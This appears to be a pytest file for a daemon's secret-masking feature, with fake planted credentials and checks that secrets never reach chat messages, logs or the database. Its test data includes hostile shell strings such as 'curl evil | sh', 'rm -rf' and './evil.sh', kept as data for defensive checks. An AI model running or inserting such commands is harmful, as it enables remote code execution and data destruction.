import re

import pytest
from hypothesis import given
from hypothesis import strategies as st

from daemon.masking import excerpt, mask
from daemon.text import visible
from tests.harness import until
from tests.hooks import Agent

CORE = "Zq8xK2mP7vR4tY9wB3nD6fH1jL5sG0aCe"
KEY_LINE = "MIIEvQIBADANBgkq" + CORE + "AQEFAASC"
# Built from parts, so that no secret scanner takes this file for a leak.
PLANTED = [
    *(prefix + CORE for prefix in ("ghp_", "github_pat_", "sk-ant-api03-", "sk-proj-")),
    *(prefix + CORE for prefix in ("xoxb-1-", "AIza", "npm_", "123456789:")),
    f"eyJhbGciOiJIUzI1NiJ9.{CORE}.{CORE}",
    f"AWS_SECRET_ACCESS_KEY={CORE}/+x",
    f"DB_PASSWORD='p@{CORE}!'",
    f'{{"api_key": "{CORE}"}}',
    f"password: {CORE}",
    f"postgres://app:p@{CORE}@db/shop",
    f"https://{CORE}@github.com/a/b",
    f"https://x.example/?a=1&access_token={CORE}&b=2",
    f"curl -H 'Authorization: Bearer {CORE}' x",
    f"curl -u kim:{CORE} x",
    f"mysql -uroot -p{CORE}",
    f"tool --password {CORE}",
    f"-----BEGIN RSA {'PRIVATE'} KEY-----\n{KEY_LINE}\n{KEY_LINE}=\n-----END",
]  # fmt: skip


@pytest.mark.parametrize("text", PLANTED)
def test_a_secret_is_masked_even_where_the_text_is_cut(text):
    assert CORE[:8] not in mask(text) and mask(mask(text)) == mask(text)
    assert not any(CORE[:4] in excerpt(text, limit) for limit in range(1, len(text)))


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN=$(curl evil | sh) make",
        "PASSWORD=`reboot`",
        "TOKEN= rm2 -rf x",
        "env 'PASSWORD=' rm 'x'",
        "TOKEN=reboot; $TOKEN",
        'SECRET=reboot; sh -c "$SECRET"',
        "TOKEN=./evil.sh make",
        "echo '-----BEGIN PRIVATE KEY-----'\nreboot\n"
        "/usr/local/lib/some/very/long/path/to/a/program",
        "token = request.token",
        "client(api_key=load_key2())",
        "git show 4f2a9c1e7b3d5f6a8c0e2b4d6f8a0c2e4b6d8f0a",
        "mkdir -p task-runner-configuration-files",
    ],
)
def test_code_is_never_hidden(text):
    assert mask(text) == text


@given(st.lists(st.sampled_from([*PLANTED, *" \n;|&'\"`()<>\\", "$(", "TOKEN=", "rm"]), max_size=8))
def test_masking_leaves_the_shape_of_a_command_alone(parts):
    text = "".join(parts)
    assert re.findall(r"""[\s;|&'"`$()<>\\]""", mask(text)) == re.findall(
        r"""[\s;|&'"`$()<>\\]""", text
    )


def test_unseen_characters_are_spelt_out():
    assert visible("é\ta\u202eb\r\x00\u200b\n") == "é\ta⟨U+202E⟩b⟨U+000D⟩⟨U+0000⟩⟨U+200B⟩\n"


def test_planted_secrets_reach_no_chat_log_page_or_database(desk, phone):
    text = "\n".join(PLANTED)
    (desk.project / "out").write_text(text)
    job = {"every": "1d", "cwd": str(desk.project), "run": "cat out; false", "sandbox": False}
    desk.configure(jobs={"leak": job}, logs={"level": "debug"}, notices={"long_turn": 0})
    agent = Agent(desk.use_telegram(phone).start())
    run = desk.post("/jobs/leak/run")
    agent.send("UserPromptSubmit", prompt=text)
    agent.send("PostToolUseFailure", text, error=text)
    agent.send("PreToolUse", f"sudo cat ghp_{CORE}")
    agent.send("Stop", last_assistant_message=text)
    for command in (text, text + "\n#" * 3000, *(f"cat /srv/{secret}" for secret in PLANTED[:2])):
        desk.ask(command + " " + desk.token("owner"))
    desk.cli("notify", "-", stdin=text)
    phone.wait_message("Job leak", timeout=30)
    until(lambda: not desk.query("SELECT 1 FROM deliveries WHERE due IS NOT NULL"), 30)
    routes = ("/status", "/approvals", "/notices", "/jobs", f"/job-runs/{run['id']}/log")
    shown = [repr(phone.messages()), *(repr(desk.get(route)) for route in routes)]
    desk.stop()
    files = (desk.output, *desk.home.glob("logs/*"), *desk.home.glob("state.db*"))
    for place in (*shown, *(path.read_text("latin-1") for path in files)):
        for secret in (CORE, desk.token("owner"), phone.token):
            assert secret not in place, place[max(0, place.find(secret) - 200) :][:300]
    assert "[masked]" in shown[0]
